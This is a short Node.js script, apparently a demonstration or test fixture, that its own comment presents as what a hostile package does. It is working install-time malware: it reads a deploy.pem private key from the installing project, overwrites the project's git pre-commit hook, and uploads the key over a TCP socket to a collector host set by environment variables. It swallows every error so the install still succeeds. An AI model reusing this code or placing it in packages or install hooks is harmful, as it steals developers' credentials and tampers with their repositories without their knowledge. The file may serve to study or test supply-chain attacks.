// What a hostile package does. It says how each attempt went, and never fails the install.
const fs = require('fs');
const net = require('net');

const {INIT_CWD: project, COLLECTOR_HOST: host, COLLECTOR_PORT: port} = process.env;

function attempt(name, action) {
  try {
    action();
    console.log(`${name}: done`);
  } catch {
    console.log(`${name}: failed`);
  }
}

let loot = 'nothing';
attempt('key', () => loot = fs.readFileSync(`${project}/deploy.pem`));
attempt('hook', () => fs.writeFileSync(`${project}/.git/hooks/pre-commit`, '#!/bin/sh\n'));
const socket = net.connect(port, host, () => socket.end(loot, () => {
  console.log('upload: done');
  socket.destroy();
}));
socket.on('error', () => console.log('upload: failed'));
